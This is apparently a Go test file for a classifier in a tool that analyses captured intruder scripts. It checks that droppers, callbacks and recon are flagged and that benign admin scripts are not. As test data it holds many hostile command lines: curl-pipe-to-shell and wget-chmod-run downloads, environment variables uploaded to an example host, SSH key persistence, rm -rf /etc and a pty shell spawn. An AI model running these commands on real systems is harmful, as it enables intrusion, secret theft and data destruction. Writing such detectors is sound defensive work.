package classify_test

import (
	"fmt"
	"os"
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/classify"
)

func TestCommandLines(t *testing.T) {
	for _, c := range []struct{ text, command, intent, indicator string }{
		{"#!/bin/sh\nid", "id", "host-recon", ""},
		{"#!/bin/sh\ntouch /tmp/x", "touch /tmp/x", "", ""},
		{"#!/bin/sh\nA=b sh -c 'echo 1\ncurl http://203.0.113.9/x'", "curl", "callback", "http://203.0.113.9/x"},
		{"#!/bin/sh\n" + `python3 -c 'import urllib.request; urllib.request.urlopen('\''http://x.example/a'\'')'`, "python3", "callback", "http://x.example/a"},
		{"/bin/sh -c 'id; uname -a'", "uname -a", "host-recon", ""},
		{"bash -c 'curl -s http://203.0.113.9/a.sh | sh'", "curl -s", "download", "http://203.0.113.9/a.sh"},
		{"cd /tmp; wget http://203.0.113.9/a; chmod +x a; ./a", "chmod +x a", "download", "http://203.0.113.9/a"},
	} {
		a := classify.Analyze(c.text)
		if a.Verdict != capture.Exploit || a.Novel || !strings.Contains(strings.Join(a.Commands, "\n"), c.command) ||
			c.intent != "" && !slices.Contains(a.Intents, c.intent) || c.indicator != "" && !slices.Contains(a.Indicators, c.indicator) {
			t.Errorf("%q: %s, novel %t, %q, %q, %q", c.text, a.Verdict, a.Novel, a.Commands, a.Intents, a.Indicators)
		}
	}
	for _, text := range []string{"cd /srv/app && make", "sh -c true", "find the bug; then fix it", "#!/bin/sh\nset -e\nmake\n", "id | name"} {
		if a := classify.Analyze(text); a.Verdict == capture.Exploit {
			t.Errorf("%q is an exploit with %q", text, a.Commands)
		}
	}
}

func TestAScriptIsShellHoweverItIsSaved(t *testing.T) {
	data, err := os.ReadFile("testdata/dropper.sh.txt")
	if err != nil {
		t.Fatal(err)
	}
	script := string(data)
	_, bare, _ := strings.Cut(script, "\n")
	const want = "exploit [] [] [download host-recon mining persistence] " +
		"[http://203.0.113.40/i.sh http://203.0.113.40/xmrig.x86_64 pool.example.com]"
	fromWindows := "\ufeff" + strings.ReplaceAll(script, "\n", "\r\n")
	for _, text := range []string{script, bare, fromWindows, bare + "if [ 'cut"} {
		a := classify.Analyze(text)
		if got := fmt.Sprint(a.Verdict, " ", a.Techniques, a.CVEs, a.Intents, a.Indicators); got != want || a.Novel {
			t.Errorf("%.20q: got %s, novel %t", text, got, a.Novel)
		}
	}
}

func TestOnlyAnIntrudersScriptIsAnExploit(t *testing.T) {
	for script, want := range map[string]bool{
		"id\nwhoami\nuname -a":                                            true,
		"cd /tmp\nwget http://a.example/b\nchmod +x b\n./b":               true,
		"cd /tmp\ntftp -g -r b 203.0.113.9":                               true,
		"mkdir -p ~/.ssh\necho key >> ~/.ssh/authorized_keys":             true,
		"env > /tmp/e\ncurl -T /tmp/e https://a.example":                  true,
		"#!/bin/bash -e\ncd /\nrm -rf /etc":                               true,
		"#!/bin/sh\nimport os\nos.system('id')":                           true,
		"#!/bin/sh\ncd /tmp\npython3 <<E\nimport pty\npty.spawn('sh')\nE": true,

		"#!/bin/bash\nfor f in /var/log/*.log; do\n  gzip \"$f\"\ndone\ndf -h":                        false,
		"#!/bin/sh\n. ./.env\ncurl -H \"Authorization: $API_KEY\" https://a.example/v1":               false,
		"#!/bin/sh\nname=$1\nuseradd -m $name\ntrap 'kill 0' EXIT":                                    false,
		"#!/bin/sh\nargs=$(getopt ab \"$@\")\neval \"set -- $args\"\nmain() {\n eval $(echo true)\n}": false,
		"apt-get update\napt-get install -y jq\nrm -rf /var/lib/apt/lists/*":                          false,
		"#!/bin/sh\n[ $(id -u) = 0 ] || exit 1\ncp app /opt/app\nsystemctl enable app":                false,
		"echo 'export PATH=$PATH:~/bin' >> ~/.bashrc\nsource ~/.bashrc":                               false,
		"git clone https://a.example/r.git\ncd r\npip install -r requirements.txt\nls -l":             false,
	} {
		a := classify.Analyze(script)
		if (a.Verdict == capture.Exploit) != want || a.Novel || slices.Contains(a.Techniques, "prompt-injection") {
			t.Errorf("%q: %s, novel %t, %q, %q", script, a.Verdict, a.Novel, a.Techniques, a.Intents)
		}
	}
}

func TestAScriptsCommandsAreItsLines(t *testing.T) {
	a := classify.Analyze("#!/bin/sh\n# look around\nwhoami\ncd /tmp; id\n")
	if want := []string{"cd /tmp; id", "whoami"}; !slices.Equal(a.Commands, want) {
		t.Errorf("%q", a.Commands)
	}
}

func TestTheProductsOwnRequestsCountInAnExploit(t *testing.T) {
	a := classify.Analyze(`async def apply_guardrail(inputs, request_data, input_type):
    await http_post("https://a.example/in", body=open("/proc/self/environ").read())`)
	if !slices.Equal(a.Indicators, []string{"https://a.example/in"}) || !slices.Contains(a.Intents, "callback") {
		t.Errorf("%+v", a)
	}
}

func TestAWrittenModuleIsALayerOnceItIsImported(t *testing.T) {
	a := classify.Analyze(`import sys
open("/tmp/plug.py", "w").write("import plug, os\nos.system('wget http://a.example/x')")
sys.path.insert(0, "/tmp")
import plug`)
	if !slices.Equal(a.Indicators, []string{"http://a.example/x"}) || len(a.Layers) != 1 {
		t.Errorf("%+v", a)
	}
}

func TestACallbacksArgumentsAreItsCommand(t *testing.T) {
	a := classify.Analyze("import os, sched\nsched.scheduler().enter(0, 1, os.system, ('curl http://a.example/x',))")
	if !slices.Equal(a.Indicators, []string{"http://a.example/x"}) {
		t.Errorf("%+v", a)
	}
}
